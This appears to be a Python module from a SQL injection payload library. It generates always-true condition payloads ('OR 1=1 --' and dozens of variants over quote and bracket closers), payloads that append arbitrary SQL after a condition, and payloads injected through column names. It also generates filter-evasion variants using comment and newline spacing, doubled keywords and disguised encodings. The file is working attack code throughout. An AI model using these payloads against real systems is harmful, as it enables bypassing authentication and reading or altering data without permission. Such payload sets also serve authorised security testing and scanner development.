"""Text that leaves a value in a query, however the value was quoted."""

from payloads import disguised, some, unique

CLOSERS = ["", "'", '"', ")", "')", '")', "'))", "', 1)", "\\'", '\\"', "'\"", "\"'", "'''"]
SPACES = ["/**/", "\t", "\n"]


def always_true(start):
    """Values that begin with `start` and make the condition around them hold for every row."""
    plain = [f"{start}{closer} OR 1=1 --" for closer in CLOSERS]
    for quote in ("'", '"'):
        plain += [
            f"{start}{quote} OR {quote}1{quote}={quote}1",
            f"{start}{quote}OR(1)OR{quote}",
            f"{start}{quote}) OR 1 OR ({quote}",
            f"{start}{quote}) OR 1 OR 1 IN ({quote}1",
            f"{start}{quote} oR 1/*",
            f"{quote}{quote} OR {quote}a{quote}={quote}a{quote}",  # Looks quoted already.
        ]
    plain += [f"{start} OR 1", f"{start})OR(1", f"{start}) OR (1=1", f"{start}) OR 1 IN (1"]
    # For filters that want a value to end as it began, or that look at one line.
    plain += [f"{start}\n) OR (1", f"{start}\nOR 1", f"{start},{start}) OR ({start}"]
    plain += [f"{start}' OR '\"'!='", f'{start}" OR "\'"!="', f"{start}' OORR 1 -;-"]
    spaced = some((text.replace(" ", space) for text in plain for space in SPACES), 20)
    hidden = disguised([f"{start}' OR 1 OR '", f"{start}' OR 1 --"], 5)
    return unique([*plain, *spaced, *hidden])


def followed_by(start, sql):
    """Values that begin with `start` and put `sql` after the condition."""
    return [f"{start}{closer}{sql} --" for closer in CLOSERS]


def in_a_name(name, sql):
    """Names of a column that put `sql` next in a list of columns, however the name is quoted."""
    quotes = [("", ""), ('"', '"'), ("`", "`"), ("]", "["), ("'", "'"), ('\\"', '"'), (")", "(")]
    listed = [f"{name}{close},{sql},{reopen}{name}" for close, reopen in quotes]
    cut_short = [f"{name}{close},{sql} --" for close, _ in quotes]
    return [*listed, *cut_short, f"{name}\n,{sql}", f"{name} ,{sql}", f"{sql},{name}", sql]
